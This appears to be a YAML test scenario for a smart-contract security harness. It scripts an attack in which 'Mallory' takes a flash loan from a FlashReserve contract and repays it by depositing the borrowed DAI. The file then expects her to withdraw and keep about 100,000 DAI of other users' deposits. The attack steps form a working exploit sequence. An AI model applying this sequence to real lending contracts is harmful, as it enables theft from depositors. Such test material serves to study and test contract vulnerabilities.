name: Mallory repays a flash loan by depositing it
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  dai: { source: ../common.sol:Token, args: [Dai, DAI, 18, 100000000e18] }
  target: { source: flash_reserve.sol:FlashReserve, args: [dai] }
  helper: { source: ../common.sol:Helper, args: [mallory] }
steps:
  - call: dai.transfer(alice, 150000e18)
    from: deployer
  - call: dai.transfer(bob, 60000e18)
    from: deployer
  - call: dai.approve(target, max)
    from: alice
  - call: target.deposit(120000e18)
    from: alice
  - call: dai.approve(target, max)
    from: bob
  - call: target.deposit(45000e18)
    from: bob
  - wait: 2 days
  - call: target.withdraw(15000e18)
    from: alice
# attack
  - call: dai.transfer(mallory, 50e18)
    from: deployer
  - call: dai.transfer(helper, 50e18)
    from: mallory
  - call: helper.execute(dai, "dai.approve(target, max)")
    from: mallory
  - call: helper.queue(target, "target.deposit(100050e18)")
    from: mallory
  - call: helper.execute(target, "target.flashLoan(100000e18, 0x)")
    from: mallory
  - call: helper.execute(target, "target.withdraw(100050e18)")
    from: mallory
  - call: helper.execute(dai, "dai.transfer(mallory, 100050e18)")
    from: mallory
  - expect:
      variables:
        dai._balances[mallory]: 100050e18
